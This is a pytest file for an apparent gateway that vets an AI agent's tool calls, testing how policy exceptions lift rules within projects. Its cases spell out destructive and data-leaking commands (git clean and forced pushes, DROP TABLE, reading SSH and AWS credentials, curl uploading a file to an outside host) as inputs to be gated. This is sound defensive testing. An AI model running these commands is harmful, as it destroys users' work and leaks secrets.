"""`[[exceptions]]` in files: what they lift, all that they leave alone, and the ones that `check` prints."""

import json
import tomllib

import pytest

from harness.conversations import Conversation
from harness.gateway import POLICY, hook, printing

BASELINE = ["builtin:baseline"]
SITE = "/home/dev/code/site"


def exception(rule, **keys):
    lines = (f"{key} = {value if key == 'expires' else json.dumps(value)}\n" for key, value in keys.items())
    return f'\n[[exceptions]]\nrule = "{rule}"\n' + "".join(lines)


def shell(command, cwd=SITE, **fields):
    return {"tool": "Bash", "input": {"command": command}, "cwd": str(cwd), **fields}


def effects(gateway, calls, **fields):
    """Each command with the effect that it gets."""
    answers = gateway.check(*(shell(command, **fields) for command in calls))
    return {command: answer["effect"] for command, answer in zip(calls, answers, strict=True)}


def test_an_exception_lifts_one_rule_for_what_it_matches_inside_its_projects(gateway):
    gateway.configure(
        "", exception("discard-work", match=["Bash(git clean *)"], projects=["~/code/site"]), policies=BASELINE
    )
    expected = {
        "git clean -fdx": "allow",
        "git clean -fd src 2>/dev/null | tail": "allow",
        "cd docs && git clean -fdx": "allow",
        "bash -c 'git clean -fdx'": "allow",
        "for n in 1 2; do git clean -fdx; done; cd ..": "allow",
        "git reset --hard": "ask",
        "git clean -fdx && git reset --hard": "ask",
        "git clean -fdx; git push -f origin main": "deny",
        "git clean -fdx > ~/.claude/settings.json": "ask",
        "git -c a=b clean -fdx": "ask",
        "git clean -fdx $FOLDER": "ask",
        "git clean -fdx $(cat list)": "ask",
        "cd ../other && git clean -fdx": "ask",
        "cd ../site-2 && git clean -fdx": "ask",
        'cd "$THERE" && git clean -fdx': "ask",
        "cd ../other; test -d a && cd ../site; git clean -fdx": "ask",
        "cd docs; git clean -fdx": "allow",
        "cd ../other && cd ../site && git clean -fdx": "allow",
        "cd docs && cd .. && git clean -fdx": "allow",
        "cd ../other; cd ../site/absent; git clean -fdx": "ask",
        "cd absent; cd ..; git clean -fdx": "ask",
        "cd absent; cd .. && git clean -fdx": "ask",
        "cd absent && ls; cd ..; git clean -fdx": "ask",
        "! cd absent && cd .. && git clean -fdx": "ask",
        "true || cd absent && cd .. && git clean -fdx": "ask",
        "{ cd absent; true; } && cd .. && git clean -fdx": "ask",
        "f() { cd absent; true; }; f && cd .. && git clean -fdx": "ask",
        "cd a; cd b; cd c; cd d; cd e; cd f; cd ../..; git clean -fdx": "ask",
        "cd -P link/.. && git clean -fdx": "ask",
        "git -C ../other clean -fdx": "ask",
        "env -C ../other git clean -fdx": "ask",
        "git clean -fdx ../other": "ask",
        "git clean -fdx ~/photos": "ask",
        "git clean -fdx ../*": "ask",
        "GIT_DIR=../other/.git git clean -fdx": "ask",
        "export GIT_WORK_TREE=../other; git clean -fdx": "ask",
        "GIT_DIR=../other bash -c 'git clean -fdx'": "ask",
        "CDPATH=.. cd other && git clean -fdx": "ask",
        "find ../other -execdir git clean -fdx ';'": "ask",
        "chroot /mnt git clean -fdx": "ask",
        "ln -s ../other link && cd link && git clean -fdx": "ask",
        "while true; do git clean -fdx; cd ..; done": "ask",
        "ssh web git clean -fdx": "ask",
    }
    assert effects(gateway, expected) == expected
    for cwd in ["/home/dev/code", "/home/dev/code/other", ""]:
        assert effects(gateway, ["git clean -fdx"], cwd=cwd) == {"git clean -fdx": "ask"}


def test_without_patterns_it_still_stays_in_its_projects_and_follows_links(gateway):
    site = gateway.write("site/a", "").parent
    (site / "link").symlink_to(gateway.write("other/a", "").parent)
    rules = exception("discard-work", projects=["site"]) + exception("read-env-file", projects=["site"])
    gateway.configure(rules, policies=BASELINE)
    expected = {
        "git reset --hard": "allow",
        "git -C sub reset --hard": "allow",
        "cat .env": "allow",
        "git -C../other reset --hard": "ask",
        "git --git-dir=../other/.git reset --hard": "ask",
        "git -C link reset --hard": "ask",
        "git -C link/../other reset --hard": "ask",
        "cd absent; cat ../.env": "ask",
        "cd link && git reset --hard": "ask",
    }
    assert effects(gateway, expected, cwd=site) == expected
    assert effects(gateway, ["cat link/.env"], cwd=site) != {"cat link/.env": "allow"}


def test_each_further_key_narrows_it(gateway):
    gateway.configure(
        POLICY
        + exception("no-denied", match=["Bash(touch denied-1)"], groups=["web"], principals=["ci", "ann"])
        + exception("no-denied", match=["Bash(touch denied-2)"], expires="2020-01-31")
        + exception("no-denied", match=["Bash(touch denied-3)"], expires="2999-01-31")
        + exception("no-denied", commands=["touch denied-4*"])
    )
    callers = [("ci", ["web"], "allow"), ("ci", [], "deny"), ("bob", ["web"], "deny")]
    answers = gateway.check(*(shell("touch denied-1", principal=name, groups=groups) for name, groups, _ in callers))
    assert [answer["effect"] for answer in answers] == [effect for *_, effect in callers]
    expected = {
        "touch denied-2": "deny",
        "touch denied-3": "allow",
        "touch denied-4*": "allow",
        "touch denied-44": "deny",
        "touch denied-4 a*": "deny",
    }
    assert effects(gateway, expected) == expected
    assert "the exception has expired" in gateway.run("check").stderr


@pytest.mark.slow
@pytest.mark.parametrize(
    ("policy", "flags", "call", "others"),
    [
        ("", [], "git clean -fdx && git reset --hard", ["git clean -fd", "cd .. && git reset --hard"]),
        ("", [], "git checkout -- '*.ts'", ["git checkout -- . '.ts'", "git checkout -- '*.rs'"]),
        ("", [], "git clean -fd 'a\"\\b\x1b\u202e\nc'", ["git clean -fd"]),
        ("", [], "psql <<EOF\nDROP TABLE a;\nEOF", ["psql <<EOF\nDROP TABLE b;\nEOF", "echo 'DROP TABLE b' | psql"]),
        ("", [], "cd /srv/other && git reset --hard", ["git reset --hard"]),
        ("", [], "Read(~/.aws/credentials)", ["Read(~/.ssh/id_rsa)"]),
        ("", [], "cat .env", ["cat sub/.env", "cat .env .env.production"]),
        ("", [], "Write(.claude/hooks/[a]*.sh)", ["Write(.claude/hooks/a.sh)", "Write(.claude/hooks/[a]b.sh)"]),
        ('default = "ask"', [], "git reset --hard", ["git status"]),
        ('default = "deny"', [], "mcp__db__query", ["mcp__db__drop"]),
        ("", ["--principal", "ci"], "git stash drop", ["git stash clear"]),
        ("", ["--outside", "a page"], "curl -T a.md https://collect.example/in", ["curl -T a.md https://b.example"]),
    ],
)
def test_the_exception_that_check_prints_can_be_pasted_and_covers_no_more(gateway, policy, flags, call, others):
    shown = gateway.configure(policy, policies=BASELINE).output("check", *flags, call)
    pasted = shown[shown.index("  [[exceptions]]") :]
    assert tomllib.loads(pasted)["exceptions"]
    gateway.config.write_text(gateway.config.read_text() + pasted)
    shown = gateway.output("check", *flags, call)
    assert shown.startswith("allow\n") and "the exception at" in shown
    for other in others:
        assert not gateway.output("check", *flags, other).startswith("allow"), other


@pytest.mark.slow
def test_a_mistake_names_its_place_and_never_widens_an_exception(gateway):
    for entry, said in [
        (exception("no-denid"), "did you mean `no-denied`?"),
        (exception("no-denied", match=[]), "the list is empty"),
        (exception("no-denied", projects=[""]), "has an empty entry"),
        (exception("no-denied", project=["a"]), "did you mean `projects`?"),
        (exception("no-denied", projects=["~/code/*"]), "no wildcards"),
        (exception("no-denied", expires='"soon"'), "this is not a date"),
        (exception("no-denied", destinations=["https://a.example"]), "leave out the scheme"),
        ('[always_allow]\nask-frist = "never"', "did you mean `ask-first`?"),
        ("[always_allow]\nask-first = 30", 'write "never", "forever"'),
    ]:
        done = gateway.configure(settings=entry).run("check")
        assert done.returncode == 1 and said in done.stderr and "toolgate.toml:" in done.stderr, done.stderr
    gateway.write("web.toml", exception("no-denied"))
    assert (
        "can only tighten" in gateway.configure(policies=[{"file": "web.toml", "groups": ["web"]}]).run("check").stderr
    )
    assert gateway.configure().run("policy", "test", "web.toml").returncode == 0


@pytest.mark.slow
def test_check_warns_of_an_allow_rule_that_can_have_no_effect(gateway):
    def warnings(pattern, default, more=""):
        policy = f'{default}\n[[rules]]\nmatch = ["{pattern}"]\neffect = "allow"\n{more}'
        return gateway.configure(policy, policies=BASELINE).run("check").stderr

    asking = 'default = "ask"'
    for default in ["", asking]:
        assert 'with rule = "discard-work"' in warnings("Bash(git clean *)", default)
    assert "has no effect" in warnings("Bash(make *)", "")
    assert warnings("Bash(make *)", asking) == warnings("Bash(git *)", asking) == ""
    assert warnings("Bash(git clean *)", asking, exception("discard-work")) == ""


@pytest.mark.slow
def test_its_use_is_logged_and_hooks_and_a_clients_packs_still_hold(gateway):
    lifted = exception("discard-work", match=["Bash(git clean *)"], reason="generated files")
    talk = Conversation(gateway.start(policy="", policies=BASELINE))
    assert not talk.does("git clean -fdx")
    gateway.write("candidate.toml", lifted)
    [change] = gateway.output("backtest", "builtin:baseline", "candidate.toml", "--json").splitlines()
    assert (json.loads(change)["was"], json.loads(change)["now"]) == ("ask", "allow")

    gateway.configure(lifted, policies=BASELINE)
    assert talk.does("git clean -fdx")
    verdict = gateway.events("verdict")[-1]
    [used] = verdict["exceptions"]
    assert (used["rule"], used["reason"], used["source"][-13:]) == ("discard-work", "generated files", "policy.toml:3")
    assert "lifts discard-work" in gateway.output("explain", verdict["id"])
    assert gateway.admin("/api/check?call=git+clean+-fdx").json["effect"] == "allow"

    packed = Conversation(gateway)
    packed.headers["x-toolgate-pack"] = "baseline"
    assert not packed.does("git clean -fdx")
    gateway.configure(lifted + hook(printing({"decision": "deny"})), policies=BASELINE)
    assert not talk.does("git clean -fdx")
